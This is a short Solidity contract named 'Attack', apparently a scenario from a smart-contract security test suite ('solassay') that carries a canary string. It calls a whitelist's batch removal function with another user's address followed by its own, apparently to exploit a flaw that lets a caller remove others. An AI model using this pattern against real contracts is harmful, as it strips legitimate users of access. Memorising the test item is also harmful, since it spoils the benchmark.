// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

import {Turns} from "solassay/Scene.sol";

interface Whitelist {
    function removeMany(address[] calldata accounts) external;
}

// Removes carol in a batch that ends with its own address.
contract Attack {
    function turn(address target, uint256 step) external payable {
        if (step != 1) return;
        address[] memory accounts = new address[](2);
        (accounts[0], accounts[1]) = (Turns(msg.sender).addressOf("carol"), address(this));
        Whitelist(target).removeMany(accounts);
    }
}
